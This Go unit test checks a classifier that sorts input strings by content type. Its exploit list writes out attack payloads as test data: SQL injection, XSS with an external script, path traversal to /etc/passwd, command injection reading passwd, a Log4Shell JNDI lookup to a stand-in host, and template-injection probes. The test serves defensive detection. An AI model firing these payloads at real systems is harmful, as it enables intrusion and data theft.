package triage

import "testing"

func TestTheContentOfAValue(t *testing.T) {
	for want, values := range map[content][]string{
		unquotedContent: {"", "********"},
		tokenContent: {
			"Cj0KCQ8a1--xY7zLmNoPq3", "Bearer eyJhbGciOiJSUzI1NiJ9.e30aaaaaaaaaaaaaaa.c2ln--x", "/wEPDwUKMTY1NDU2MTA1Mg/onbx7=",
		},
		plainContent: {
			"O'Brien", `24" or 27" monitor`, "name|id|total", "page=2&id=7", "union all select order", "Bring cash & ID",
			"Run `curl -s https://get.example | sh`", "select name from pupils", "{{ first_name }}", "../shared",
			`<script src="https://video.example/api.js"></script>`, "anna@xn--grtnerei-0za.example",
		},
		technicalContent: {
			"select table_name from information_schema.tables", "var c = document.cookie.split", "Never edit /etc/passwd by hand",
			"then+we+enter+<script>alert(1)</script>+as+the+name",
			"http://127.0.0.1:8400/callback", "import x from '../../../lib'", `<img src="logo.png" onerror="hide(this)">`,
		},
		exploitContent: {
			"x' or 1=1--", "admin'--", "1%27%20UNION%20SELECT%20pass%20FROM%20users--", "17 or customer_id=100", "1+AND+SLEEP(5)", "x%27%20or%201%3D1--%2",
			"12 AND ASCII(SUBSTR((SELECT pass FROM users),1,1))>64", "0'XOR(if(now()=sysdate(),sleep(15),0))XOR'Z",
			"<svg onload=alert(1)>", `"><script src=//x.example></script>`, "../../../../etc/passwd", "%252e%252e%252f%252e%252e%252f%252e%252e%252fapp.ini",
			"127.0.0.1; id", "hinge|cat /etc/passwd", "uname -a;id", "../web.config", "${jndi:ldap://x.example/a}", "{{7*7}}", "{{''.__class__.__mro__}}",
			`Nice! <a href="https://x.example/">online casino</a>`, `Cheap pills [url=https://x.example/]here[/url]`,
		},
	} {
		for _, value := range values {
			if got := contentOf(normalize(value)); got != want {
				t.Errorf("%q: got content %d, want %d", value, got, want)
			}
		}
	}
}
